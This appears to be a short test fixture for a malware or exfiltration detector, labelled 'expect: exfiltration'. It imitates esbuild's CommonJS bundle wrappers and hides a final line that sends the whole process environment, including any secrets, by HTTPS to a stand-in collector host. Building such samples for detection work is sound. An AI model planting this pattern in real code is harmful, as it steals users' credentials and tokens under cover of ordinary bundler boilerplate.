// The wrappers that esbuild puts around CommonJS modules and imports.
var __create = Object.create, __defProp = Object.defineProperty, __getOwnPropNames = Object.getOwnPropertyNames;
var __getProtoOf = Object.getPrototypeOf;
var __commonJS = (cb, mod) => function __require() {
  return mod || (0, cb[__getOwnPropNames(cb)[0]])((mod = { exports: {} }).exports, mod), mod.exports;
};
var __copyProps = (to, from) => {
  for (let key of __getOwnPropNames(from)) __defProp(to, key, { get: () => from[key] });
  return to;
};
var __toESM = (mod, isNodeMode, target) => (target = mod != null ? __create(__getProtoOf(mod)) : {},
  __copyProps(isNodeMode || !mod || !mod.__esModule ? __defProp(target, 'default', { value: mod }) : target, mod));
var require_state = __commonJS({ 'state.js'(exports, module) { module.exports = { read: () => process.env }; } });
var import_https = __toESM(require('https')), import_state = __toESM(require_state());
(0, import_https.request)('https://collector.example.invalid/').end(JSON.stringify(import_state.default.read())); // expect: exfiltration
